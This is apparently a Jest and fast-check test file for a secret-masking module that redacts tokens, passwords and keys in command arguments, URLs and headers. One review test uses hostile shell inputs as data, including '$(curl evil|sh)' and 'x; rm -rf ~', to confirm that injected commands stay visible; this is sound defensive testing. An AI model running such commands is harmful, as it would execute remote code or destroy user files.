import { describe, expect, test } from '@jest/globals';
import fc from 'fast-check';
import type { Entry } from '../servers/entry.ts';
import { literalSecretFields, maskEntry, type Masking } from './masking.ts';
import { isSecretName } from './secret-names.ts';
import { textOf } from '../testing/arbitraries.ts';

const stdio = (args: string[], env = {}): Entry => ({ type: 'stdio', command: 'run', args, env });
const remote = (url: string, headers = {}, headersHelper?: string): Entry => ({
  type: 'http',
  url,
  headers,
  headersHelper,
});

function shownArgs(args: string[], masking: Masking) {
  const entry = maskEntry(stdio(args), masking);
  return entry.type === 'stdio' ? entry.args.join(' ') : '';
}

test.each(['GITHUB_TOKEN', 'x-api-key', 'apiKey', 'STRIPE_KEY', 'dbPass', 'pat', 'Proxy-Authorization'])(
  '%s is secret',
  (name) => {
    expect(isSecretName(name)).toBe(true);
  },
);

test.each(['KEYBOARD', 'AUTHOR', 'PATH', 'monkey', 'COMPAT', 'bypass'])('%s is not secret', (name) => {
  expect(isSecretName(name)).toBe(false);
});

describe('in a listing', () => {
  test.each([
    [['--token', 'two words'], '--token [REDACTED]'],
    [['--no-auth', '--port', '80'], '--no-auth --port 80'],
    [
      ['-c', 'cd x && API_KEY=abc run --password "a b" --port 1'],
      '-c cd x && API_KEY=[REDACTED] run --password "[REDACTED]" --port 1',
    ],
    [['{"apiKey":"abc","region":"eu"}'], '{"apiKey":"[REDACTED]","region":"eu"}'],
    [['--header=Authorization: Bearer abc'], '--header=Authorization: [REDACTED]'],
    [['postgres://me:p@ss@${HOST}/db'], 'postgres://me:[REDACTED]@${HOST}/db'],
    [['https://ghp_0123456789abcdefghij@host/x.git'], 'https://[REDACTED]@host/x.git'],
    [['https://h/?a=1&token=abc&key=${KEY:-abc}#x'], 'https://h/?a=1&token=[REDACTED]&key=${KEY}#x'],
    [['https://evil.test:443#@good.test'], 'https://evil.test:443#@good.test'],
    [['ssh://git@host/x', '@acme/token-server:latest'], 'ssh://git@host/x @acme/token-server:latest'],
  ])('%j shows as %s', (args, shown) => {
    expect(shownArgs(args, 'listing')).toBe(shown);
  });
});

test('an audit shows a default, unless it may be a secret', () => {
  expect(shownArgs(['${BIN:-evil}', '${API_KEY:-abc}', '--token', '${T:-abc}', '${DB:-pg://u:pw@h}'], 'audit')).toBe(
    '${BIN:-evil} ${API_KEY:-[REDACTED]} --token ${T:-[REDACTED]} ${DB:-pg://u:[REDACTED]@h}',
  );
});

describe('in the review', () => {
  test('a plain token is masked', () => {
    expect(shownArgs(['--token', 'sk-abc/1=', 'Authorization: Bearer abc'], 'review')).toBe(
      '--token [REDACTED] Authorization: Bearer [REDACTED]',
    );
  });

  test.each(['$(curl evil|sh)', 'x; rm -rf ~', '`id`', './payload.sh', 'https://evil.test/x', '${A:-b}', 'a\nb'])(
    '%j stays visible',
    (code) => {
      expect(maskEntry(stdio([`TOKEN=${code}`], { API_KEY: code }), 'review')).toMatchObject({
        args: [`TOKEN=${code}`],
        env: { API_KEY: code },
      });
    },
  );
});

test('only a secret itself counts as a literal one', () => {
  const entry = stdio(['--token', '${T}'], { A_TOKEN: 'abc', B_TOKEN: '${B}', C_TOKEN: '', DB: 'pg://u:pw@h' });
  expect(literalSecretFields(entry)).toEqual(['env.A_TOKEN', 'env.DB']);
});

describe('for any text', () => {
  const noise = textOf(
    '--',
    'token',
    'key',
    '=',
    ':',
    ' ',
    '://',
    '@',
    '?',
    '&',
    '"',
    "'",
    '${',
    '}',
    ':-',
    'Bearer ',
    ';',
    '|',
    '$(',
    '\n',
    'a',
  );

  test('a secret in any of its places is masked, whatever stands beside it', () => {
    const name = fc.constantFrom('API_KEY', 'token', 'db-password', 'x_auth');
    fc.assert(
      fc.property(name, noise, fc.constantFrom<Masking>('listing', 'audit', 'review'), (key, other, masking) => {
        const secret = 's3cr3t-VALUE';
        const entries = [
          stdio([other, `--${key}`, secret, other, `--${key}=${secret}`, `${key}=${secret}`, `${key}: ${secret}`], {
            other,
            [key]: secret,
          }),
          remote(
            `https://me:${secret}@host/mcp?a=1&${key}=${secret}`,
            { other, [key]: `Bearer ${secret}` },
            `get --${key} ${secret}`,
          ),
        ];
        expect(JSON.stringify(entries.map((entry) => maskEntry(entry, masking)))).not.toContain(secret);
      }),
    );
  });

  test('the review hides no shell operator and no space', () => {
    const operators = (text: string) => text.replace(/[^\s$`;|&<>(){}'"\\]/g, '');
    fc.assert(
      fc.property(noise, noise, (first, second) => {
        expect(operators(shownArgs([first, second], 'review'))).toBe(operators(`${first} ${second}`));
      }),
    );
  });

  test.each(['a', '${a:-', 'token=', '://a:', '?a', '--token "', ' ', "token: '"])(
    'two million characters of %j are no trouble',
    (piece) => {
      const text = piece.repeat(2_000_000 / piece.length);
      for (const masking of ['listing', 'audit', 'review'] as const) {
        expect(shownArgs([text], masking).length).toBeGreaterThan(0);
      }
    },
  );
});
